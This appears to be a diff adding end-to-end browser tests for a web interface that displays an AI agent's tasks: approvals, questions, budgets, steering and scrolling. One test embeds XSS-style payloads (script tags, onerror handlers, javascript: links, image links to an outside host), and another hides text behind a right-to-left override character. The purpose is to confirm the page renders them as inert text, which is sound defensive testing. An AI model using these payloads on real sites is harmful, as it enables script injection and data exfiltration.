@@ -1,0 +1,194 @@
+import { ask, bash, editor, terminate, together } from "../support/scripted-model.js";
+import { site } from "../support/sites.js";
+import { awaitFile, upload } from "../support/tenax.js";
+import { chat, expect, messageBox, open, test } from "./support/fixtures.js";
+import { inspect } from "./support/inspect.js";
+
+const fenced = (language, value) =>
+  `\`\`\`${language}\n${typeof value === "string" ? value : JSON.stringify(value)}\n\`\`\``;
+const BARS = {
+  title: "Sales by region",
+  data: {
+    values: [
+      { region: "North", sales: 120 },
+      { region: "South", sales: 80 },
+      { region: "华东", sales: 150 },
+    ],
+  },
+  mark: "bar",
+  encoding: { x: { field: "region", axis: { labelAngle: 0 } }, y: { field: "sales", type: "quantitative" } },
+};
+
+test("an approval shows the exact command or diff, and nothing runs before it is given", async ({ page, tenax }) => {
+  const command = "echo ran >> log.txt # \u202esafe\nwc -l log.txt";
+  const { id, of } = await tenax.submit(
+    {
+      root: [
+        bash(command),
+        editor("str_replace", "app.toml", { old_str: "retries = 1", new_str: "retries = 5" }),
+        "Left as it was.",
+      ],
+    },
+    {
+      prompt: "Raise the retries, and log the change.",
+      approvals: "ask",
+      files: [upload("app.toml", 'name = "shop"\nretries = 1\ntimeout = 30\n')],
+    },
+  );
+  await open(page, tenax, `/tasks/${id}`);
+  const approval = page.getByRole("region", { name: "Approve this?" });
+  await expect(approval.locator("pre")).toHaveText("echo ran >> log.txt # \\u{202e}safe\nwc -l log.txt");
+  await expect(page).toHaveTitle(/^● Raise the retries/);
+  await inspect(page, "approval-command");
+  expect(tenax.read(id, "log.txt")).toBeUndefined();
+  await approval.getByRole("button", { name: "Approve", exact: true }).press("Enter");
+
+  await expect(approval).toContainText(/retries = 1.*retries = 5/s);
+  await approval.getByRole("textbox").fill("Three is enough.");
+  await inspect(page, "approval-diff");
+  await approval.getByRole("button", { name: "Deny" }).click();
+  await expect(chat(page).getByText("Left as it was.")).toBeVisible();
+  await expect(chat(page).getByText("Approval · Denied · Three is enough.")).toBeVisible();
+  expect(of("root").at(-1).last).toContain("Three is enough.");
+  expect([tenax.read(id, "log.txt"), tenax.read(id, "app.toml")]).toEqual([
+    "ran\n",
+    expect.stringContaining("retries = 1"),
+  ]);
+});
+
+test("questions and a request for more budget are answered in place", async ({ page, tenax }) => {
+  const { id, of } = await tenax.submit(
+    { root: [ask("Which **quarter** should the report cover?"), ask("And in which currency?"), "Q3, in euros."] },
+    { prompt: "Write the sales report.", budget: { turns: 2 } },
+  );
+  await open(page, tenax, `/tasks/${id}`);
+  await page.getByRole("textbox", { name: "Your answer" }).fill("The third");
+  await page.reload();
+  await expect(page.getByRole("textbox", { name: "Your answer" })).toHaveValue("The third");
+  await inspect(page, "question");
+  await page.getByRole("textbox", { name: "Your answer" }).press("Enter");
+  await expect(page.getByRole("region", { name: "A question for you" })).toContainText("currency");
+  await messageBox(page).fill("Euros");
+  await messageBox(page).press("Enter");
+
+  await page.getByLabel("New limit of turns").fill("1");
+  await page.getByRole("button", { name: "Allow more" }).click();
+  await expect(page.getByRole("alert")).toContainText("A budget is a total");
+  await inspect(page, "budget");
+  await page.getByLabel("New limit of turns").fill("7");
+  await page.getByRole("button", { name: "Allow more" }).click();
+  await expect(chat(page).getByText("Q3, in euros.")).toBeVisible();
+  expect(of("root").at(-1).results).toEqual([expect.stringContaining("The third"), expect.stringContaining("Euros")]);
+  expect((await tenax.client.get(id)).budget.turns).toBe(7);
+});
+
+test("a running task is steered, and an ended one is followed up with a file", async ({ page, tenax }) => {
+  const report = [
+    "## Sales\n**华东：**最高。See [the notes](notes.txt).",
+    "| Region | Sales |\n|---|--:|\n| North | 120 |\n| South | 80 |",
+    fenced("python", 'print(sum(row["sales"] for row in rows))'),
+    fenced("vega-lite", BARS),
+  ].join("\n\n");
+  const { id, of } = await tenax.submit(
+    {
+      root: [
+        bash(awaitFile("go")),
+        { text: report, reasoning: "A table will do." },
+        terminate("blocked", "The new notes name no region."),
+      ],
+    },
+    { prompt: "Sum up the sales.", files: [upload("notes.txt", "first")] },
+  );
+  await open(page, tenax, `/tasks/${id}`);
+  await expect(chat(page).getByRole("button", { name: /until \[ -e go/ })).toBeVisible();
+  await messageBox(page).fill("By region, please.");
+  await messageBox(page).press("Enter");
+  await expect(messageBox(page)).toHaveValue("");
+  tenax.touch(id, "go");
+
+  await expect(chat(page).getByRole("cell", { name: "120" })).toBeVisible();
+  await expect(chat(page).getByRole("img", { name: "Chart: Sales by region" })).toBeVisible();
+  await expect(chat(page).locator("strong")).toHaveText("华东：");
+  expect(of("root")[1].last).toContain("By region, please.");
+  await expect(page.getByText("A table will do.")).toBeHidden();
+  await chat(page).getByText("Reasoning").click();
+  await expect(page.getByText("A table will do.")).toBeVisible();
+  await inspect(page, "conversation");
+  await chat(page).getByRole("link", { name: "the notes" }).click();
+  await expect(page.getByRole("tabpanel", { name: "Files" })).toContainText("first");
+
+  await chat(page)
+    .locator("input[type=file]")
+    .setInputFiles({ name: "notes.txt", mimeType: "text/plain", buffer: Buffer.from("second") });
+  await messageBox(page).fill("Add these.");
+  await messageBox(page).press("Enter");
+  await expect(chat(page).getByRole("button", { name: "Resume" })).toBeInViewport();
+  expect(of("root").at(-1).last).toContain("Add these.\n\nAttached: notes-2.txt");
+  expect([tenax.read(id, "notes.txt"), tenax.read(id, "notes-2.txt")]).toEqual(["first", "second"]);
+  await inspect(page, "blocked");
+});
+
+test("script in a prompt, a reply or a tool's output stays text, and nothing leaves for another host", async ({
+  page,
+  tenax,
+}) => {
+  const outside = await site(() => "Got it.");
+  const script = `<script>window.ran = 1</script><img src="${outside.url}/tag" onerror="window.ran = 1">`;
+  const reply = [
+    script,
+    `![secret](${outside.url}/?data=1) ![](//${outside.host}/2) [run](javascript:window.ran=1) [api](/v1/../../v1/session)`,
+    fenced("vega-lite", { ...BARS, data: { url: `${outside.url}/data.json` } }),
+    fenced("vega-lite", { ...BARS, title: script }),
+    `${">".repeat(3000)} deep`,
+  ];
+  const { id } = await tenax.run(
+    { root: [{ ...bash("cat page.txt"), text: reply.at(-1) }, reply.slice(0, -1).join("\n\n")] },
+    { prompt: script, files: [upload("page.txt", script)] },
+  );
+  await open(page, tenax, `/tasks/${id}`);
+  await expect(page.getByRole("tabpanel", { name: "Computer" })).toContainText(script);
+  await expect(page.getByRole("heading", { level: 1 })).toContainText("<script>");
+  await expect(chat(page).getByText("secret · An image from outside")).toBeVisible();
+  await expect(chat(page).getByText("A chart may load nothing")).toBeVisible();
+  await expect(chat(page).getByRole("img", { name: `Chart: ${script}` })).toBeVisible();
+  await expect(page.locator("#root :is(script, [onerror], [href^=javascript], [src*='//127'])")).toHaveCount(0);
+
+  // Should anything get into the page after all, the policy stops it.
+  const refused = await page.evaluate(async (url) => {
+    document.body.insertAdjacentHTML(
+      "beforeend",
+      `<img id="beacon" alt="" src="${url}/image" onerror="window.ran = 1">`,
+    );
+    await new Promise((resolve) => document.getElementById("beacon").addEventListener("error", resolve));
+    return fetch(`${url}/fetch`, { mode: "no-cors" }).catch(() => "refused");
+  }, outside.url);
+  expect([refused, await page.evaluate("window.ran"), outside.requests]).toEqual(["refused", undefined, []]);
+  await outside.stop();
+});
+
+test("a long task opens at its end, and scrolls back to its prompt with no row missing", async ({ page, tenax }) => {
+  const LINES = 256;
+  const view = (line) => editor("view", `line-${line}.txt`);
+  const turn = (number) => together(...Array.from({ length: 64 }, (_, index) => view(number * 64 + index)));
+  const { id } = await tenax.run(
+    { root: [turn(0), turn(1), turn(2), turn(3), "The end."] },
+    { prompt: "The beginning." },
+  );
+  await open(page, tenax, `/tasks/${id}`);
+  await expect(chat(page).getByText("The end.")).toBeInViewport();
+  await expect(chat(page).getByText("The beginning.")).toHaveCount(0);
+
+  const seen = new Set();
+  const scrollUp = async () => {
+    for (const name of (await chat(page).innerText()).match(/line-\d+/g) ?? []) seen.add(name);
+    await chat(page)
+      .locator("[data-virtuoso-scroller]")
+      .evaluate((list) => list.scrollBy(0, -700));
+    return chat(page).getByText("The beginning.").isVisible();
+  };
+  await expect.poll(scrollUp, { intervals: [50] }).toBe(true);
+  await scrollUp();
+  expect(seen.size).toBe(LINES);
+  await page.getByRole("button", { name: "Go to the latest" }).click();
+  await expect(chat(page).getByText("The end.")).toBeInViewport();
+});
